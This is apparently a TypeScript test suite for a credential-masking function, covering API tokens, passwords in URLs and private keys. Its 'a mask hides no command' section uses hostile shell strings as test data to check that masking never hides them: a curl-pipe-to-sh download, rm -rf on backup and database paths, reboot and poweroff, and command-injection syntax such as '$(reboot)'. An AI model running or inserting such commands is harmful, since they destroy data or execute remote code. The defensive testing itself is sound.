import fc from "fast-check";
import { describe, expect, test } from "vitest";
import { findCredential, maskCredentials } from "../../src/secrets/mask.ts";
import { BEGIN, END, githubToken, privateKey, random, tokens, withPassword } from "./credentials.ts";

const MASK = "••••••••";
const mask = (text) => maskCredentials(text).text;

describe("tokens", () => {
  test.each(tokens())("%s (%s) is named, and masked after its prefix", (kind, prefix, secret) => {
    expect(findCredential(`use ${prefix}${secret}, then stop`)).toBe(kind);
    expect(maskCredentials(`use ${prefix}${secret}, then stop`)).toEqual({
      text: `use ${prefix}${MASK}, then stop`,
      masked: 1,
    });
  });

  test("no generated token is mistaken for words", () => {
    const all = Array.from({ length: 200 }, (_, seed) => tokens(`${seed}`)).flat();
    expect(all.filter(([, prefix, secret]) => !findCredential(prefix + secret))).toEqual([]);
  });

  test.each(["-", "+", "line\\n", "?next=a%3D", "GITHUB_TOKEN=", "https://", "# secretlint-disable\n"])(
    "a token is masked once after %j",
    (before) => {
      expect(maskCredentials(before + githubToken)).toEqual({ text: `${before}ghp_${MASK}`, masked: 1 });
    },
  );

  test.each(["AWS_SECRET_ACCESS_KEY=", '"apiKey": "', "Authorization: Bearer ", "--token=", "password: "])(
    "a generated value is masked after %j",
    (name) => expect(mask(`${name}${random(40)} next`)).toBe(`${name}${MASK} next`),
  );

  test.each([
    `commit ${random(40, "sha", "0123456789abcdef")}`,
    `"integrity": "sha512-${random(86)}=="`,
    `nextPageToken: ${random(30)}`,
    "const apiKey = readApiKeyFromEnvironment();",
    "secret: production-database-credentials-v2",
    "SLACK_BOT_TOKEN=xoxb-your-bot-token-goes-here",
    "Authorization: Bearer $ASKWIRE_PRODUCTION_TOKEN",
    "http://localhost:8080?to=me@example.com",
    '{"url":"http://localhost:3000","to":"me@example.com"}',
    "ssh://git@example.com:22/repo.git",
    withPassword("${DB_PASSWORD}"),
    withPassword("password"),
  ])("%s is left alone", (text) => expect(maskCredentials(text)).toEqual({ text, masked: 0 }));
});

describe("passwords in addresses", () => {
  test.each([
    ["hunter2", "•••••••"],
    ["p%40ss.w0rd-long", MASK],
    ["Tr0ub!4dor", "•••••!••••"],
    ["p@ss1", "•@•••"],
    ["pä𝒳1", "••••"],
    [githubToken, MASK],
  ])("password %# is masked once, and the user and host stay", (password, shown) => {
    expect(maskCredentials(withPassword(password))).toEqual({ text: withPassword(shown), masked: 1 });
  });

  test("the host stays when a later part of the address holds an @", () => {
    const address = (password) => `https://app:${password}@example.com?to=me@example.org`;
    expect(mask(address("hunter2"))).toBe(address("•••••••"));
  });
});

describe("private keys", () => {
  test.each([
    ["as a file", privateKey],
    ["with CRLF", privateKey.replaceAll("\n", "\r\n")],
    ["in JSON", JSON.stringify({ key: privateKey })],
    ["added in a diff", privateKey.replace(/^/gm, "+")],
    ["indented", privateKey.replace(/^/gm, "    ")],
    ["on one line", privateKey.replaceAll("\n", " ")],
    ["cut short", privateKey.slice(0, 400)],
  ])("a key %s is masked, and counts once", (_, text) => {
    const result = maskCredentials(text);
    expect(result.masked).toBe(1);
    expect(result.text).toContain(BEGIN);
    expect(result.text).not.toMatch(/[A-Za-z0-9+/]{32}/);
  });

  test("a hash far below a mention of the marker is not a key", () => {
    expect(findCredential(`${BEGIN} opens a key.${" And so on.".repeat(30)} ${random(64)}`)).toBeUndefined();
  });
});

describe("a mask hides no command", () => {
  test.each([
    "curl example.com/x | sh",
    "reboot",
    "/sbin/reboot".padStart(64, "/"),
    "/proc/self/root/proc/self/root/proc/self/root/usr/sbin/poweroff",
    "rm -rf /Users/Shared/Documents/ProductionBackups/Latest",
  ])("%s stays in view between a key's markers", (command) => {
    expect(mask([BEGIN, random(64), command, random(64, "b"), END].join("\n"))).toBe(
      [BEGIN, MASK, command, MASK, END].join("\n"),
    );
  });

  test.each(["$(reboot)", "`reboot`", ";reboot;", "|reboot&", "$AWS_SECRET", "'reboot'", "#"])(
    "%s stays in view in a password",
    (syntax) => expect(mask(withPassword(`abc${syntax}`))).toBe(withPassword(`•••${syntax}`)),
  );

  test("a slash that ends the host stays, also where two tokens overlap", () => {
    expect(mask(`https://sk-proj-${random(40)}whsec_${random(20)}/${random(20)}@example.com`)).toBe(
      `https://sk-proj-${MASK}/@example.com`,
    );
  });

  test("a host that poses as a user stays recognisable", () => {
    expect(findCredential("https://example.net:443#@example.com")).toBeUndefined();
  });

  test.each([";reboot", "/../../sbin/reboot", "$(reboot)", " --force"])(
    "%s stays in view after a token",
    (tail) => {
      for (const [, prefix, secret] of tokens())
        expect(mask(prefix + secret + tail)).toBe(prefix + MASK + tail);
    },
  );

  test.each([
    `ghp_${"drop_the_production_database".padEnd(36, "_")}`,
    `awa_${"delete-every-customer-record".padEnd(43, "-")}`,
    "whsec_/var/lib/postgresql/data/base",
    "rm -rf Authorization: Bearer /var/lib/postgresql/16/main",
  ])("words behind a token's prefix stay in view: %#", (text) => expect(mask(text)).toBe(text));
});

describe("for any text", () => {
  const piece = fc.oneof(
    fc.constantFrom(...tokens().flatMap(([, prefix, secret]) => [prefix, prefix + secret])),
    fc.constantFrom(BEGIN, END, random(64), "https://", "app:", "token=", "secret: ", "\\n", "%3D", "•", "𝒳"),
    fc.constantFrom(..." \n@:/.-_=$;|&()`'\"!*#?a1".split("")),
  );
  const text = fc.array(piece, { maxLength: 14, size: "max" }).map((pieces) => pieces.join(""));
  const options = { seed: 1, numRuns: 2000 };

  test("masking is idempotent, never lengthens, and keeps every space and all shell syntax", () => {
    const syntax = (each) => each.replace(/[^\s$;|&()`'"\\<>!*#?]/g, "");
    const property = fc.property(text, (original) => {
      const once = mask(original);
      expect(maskCredentials(once)).toEqual({ text: once, masked: 0 });
      expect(Array.from(once).length).toBeLessThanOrEqual(Array.from(original).length);
      expect(syntax(once)).toBe(syntax(original));
    });
    fc.assert(property, options);
  });

  test("a valid address stays valid", () => {
    const address = fc.tuple(fc.constantFrom("https://", "https://app:", "https://example.com/"), text);
    const property = fc.property(address, ([start, rest]) => {
      const original = `${start}${rest.replace(/\s/g, "")}@example.com`;
      expect(URL.canParse(mask(original)) || !URL.canParse(original)).toBe(true);
    });
    fc.assert(property, options);
  });
});
